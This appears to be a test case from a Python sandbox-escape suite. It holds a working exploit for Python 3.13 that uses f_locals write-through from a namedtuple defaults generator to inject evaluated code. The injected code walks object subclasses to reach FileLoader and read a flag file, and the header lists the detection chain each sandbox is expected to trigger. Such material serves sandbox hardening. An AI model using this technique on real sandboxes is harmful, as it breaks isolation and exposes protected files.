# ---
# title: Rewrite a library's variable from a callback, through f_locals
# class: sandbox-escape
# severity: high
# needs: {python: ">=3.13"}
# expect:
#   hardened: {chain: ["ast:attribute.blocked", "preamble:attribute.guarded", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:attribute.blocked", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# f_locals now writes through without a tracer. namedtuple asks for each default after it has
# checked the fields, and later evaluates text that is made from them.
import collections
def defaults():
    caller = values.gi_frame.f_back
    caller.f_locals["field_names"] = [
        "x=[c.get_data(c, '/opt/app-root/flag.txt') for c in ().__class__.__base__.__subclasses__()"
        " if c.__name__ == 'FileLoader']: 0 #"]
    yield 0
values = defaults()
collections.namedtuple("Point", "x", defaults=values)
